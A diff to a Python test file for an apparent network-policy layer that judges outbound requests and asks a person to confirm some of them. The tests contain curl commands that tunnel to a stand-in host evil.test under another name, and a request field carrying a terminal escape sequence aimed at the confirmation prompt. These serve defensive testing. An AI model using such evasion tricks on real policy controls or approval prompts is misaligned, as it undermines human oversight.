@@ -1,10 +1,10 @@
-"""Rules on requests: network.read, the base's registries, network.confirm, and what `why` and the ceiling make of them."""
+"""network.read and network.confirm, and what the base, `why` and the ceiling make of them."""
 
 import gzip
 import json
 
 import pytest
-from evidence import records
+from evidence import question, records
 from harness import wait_for
 from layers import ceiling, policy_option
 from origins import PRIVATE, PUBLIC, Server
@@ -30,11 +30,6 @@ WRITES = [
 
 def statuses(result):
     return [int(line) for line in result.stdout.split()]
-
-
-def question(user, session):
-    (row,) = wait_for(lambda: [row for row in user.json("approvals") if row["session"] == session.id], "a question")
-    return row
 
 
 @pytest.mark.parametrize("scheme", ["https", "http"])
@@ -76,7 +71,7 @@ def test_a_request_hidden_behind_a_read_is_judged_too(ruled, web):
 
 @pytest.mark.parametrize("network", [READ, {"allow": ["web.test"], "confirm": ["PUT web.test"]}])
 def test_a_tunnel_to_another_name_does_not_lead_round_the_rules(ruled, secure, web, network):
-    script = f"""curl -sS -X PUT --connect-to web.test:443:evil.test:443 https://web.test/tls
+    script = """curl -sS -X PUT --connect-to web.test:443:evil.test:443 https://web.test/tls
         curl -sS -X PUT -p -H 'Host: web.test' http://evil.test/plain; curl -sS https://evil.test/control"""
     result = ruled.sh(script, "--allow", "evil.test", network=network)
     assert "a connection to evil.test names web.test" in result.stderr
@@ -132,7 +127,8 @@ def test_with_no_policy_no_registry_takes_an_upload(common, request_line):
 
 def test_a_matching_request_waits_until_the_person_has_seen_it(ruled, secure, alice):
     delete = f"{STATUS} -X DELETE https://api.test/v1/users/7?hard=1"
-    script = f"{STATUS} https://api.test/v1/a; {STATUS} -X DELETE https://api.test/v2; {delete} -d 'why=\x1b[2Jspam'; {delete}"
+    script = f"{STATUS} https://api.test/v1/a; {STATUS} -X DELETE https://api.test/v2; "
+    script += f"{delete} -d 'why=\x1b[2Jspam'; {delete}"
     with ruled.session(script, network=CONFIRM) as session:
         first = question(alice, session)
         assert first["text"] == "request 1: DELETE https://api.test/v1/users/7?hard=1, with 12 bytes: why=\x1b[2Jspam"
